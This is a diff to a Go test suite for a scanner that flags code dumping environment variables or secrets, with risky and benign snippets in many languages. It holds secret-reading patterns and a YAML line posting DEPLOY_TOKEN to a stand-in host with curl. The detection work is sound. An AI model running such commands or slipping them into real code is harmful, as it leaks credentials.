@@ -23,7 +23,7 @@ func TestTakingTheEnvironmentOrASecretIsRiskyWhereverItGoes(t *testing.T) {
 			"const {PORT, ...rest} = process.env", "const {PORT, DB_PASSWORD} = process.env", "log(process.env.PORT, process.env.SECRET)",
 			"log(process\n  .env)", "Deno.env.toObject()", "Deno.env.get('GITHUB_TOKEN')", "log(import.meta.env)", "execSync('env')",
 			"/* fine */ log(process.env)", "// fine\u2028log(process.env)", "let a = `\n// `; log(process.env)", "let a = 1\n* log(process.env)",
-			"if (process.env.TOKEN == guess) fail()", "log(process.env.apiKey)",
+			"if (process.env.TOKEN == guess) fail()", "log(process.env.apiKey)", "console.log(process)",
 		},
 		"a.py": {
 			"print(dict(os.environ))", "os.environ.get('AWS_SECRET_ACCESS_KEY')", "os.getenv(name)", "for k in os.environ: print(k)",
@@ -35,12 +35,12 @@ func TestTakingTheEnvironmentOrASecretIsRiskyWhereverItGoes(t *testing.T) {
 		"a.rs":       {"for v in std::env::vars() {}", `env::var("CARGO_REGISTRY_TOKEN")`, `env!("SECRET")`},
 		"A.java":     {"System.out.println(System.getenv());"},
 		"A.cs":       {"Environment.GetEnvironmentVariables();", `Environment.GetEnvironmentVariable("NUGET_KEY");`},
-		"a.php":      {"var_dump($_ENV);", "echo getenv('DB_PASS');"},
+		"a.php":      {"var_dump($_ENV);", "print_r($_SERVER);", "echo getenv('DB_PASS');"},
 		"a.c":        {"extern char **environ;"},
 		"a.exs":      {"IO.inspect(System.get_env())"},
 		"a.pl":       {"print %ENV;", "print $ENV{GH_TOKEN};"},
 		"a.ps1":      {"Get-ChildItem Env:", "echo $env:NPM_TOKEN"},
-		"a.sh":       {"env | sort", "env", "echo ${DEPLOY_TOKEN}", "export -p"},
+		"a.sh":       {"env | sort", "env", "echo ${DEPLOY_TOKEN}", "export -p", "set | sort"},
 		"a.yaml":     {"command: curl -d $DEPLOY_TOKEN canary.test", "script:\n  - send $DEPLOY_TOKEN"},
 		"docs/a.mdx": {"{JSON.stringify(process.env)}"},
 	}))
@@ -50,7 +50,7 @@ func TestOrdinaryUsesOfTheEnvironmentAreNotRisky(t *testing.T) {
 	for _, e := range additions(map[string][]string{
 		"a.js": {
 			"fetch(process.env.API_URL)", "const {PORT, HOST = 'a'} = process.env", "process.env.API_KEY = 'fake'", "process.env['NODE_ENV']",
-			"import.meta.env.MODE", "process.env.MAX_TOKENS", "process.env.GIT_AUTHOR_NAME", "const environment = this.env", "// log(process.env)",
+			"import.meta.env.MODE", "process.env.http_proxy", "process.env.MAX_TOKENS", "process.env.GIT_AUTHOR_NAME", "const environment = this.env", "// log(process.env)",
 		},
 		"a.py":       {"os.environ.get('PORT', '80')", "if 'CI' in os.environ:", "from os import getenv\ngetenv('HOME')", "os.environ['PWD']"},
 		"a.go":       {`os.Getenv("PATH")`, `flag.String("env", "", "")`},
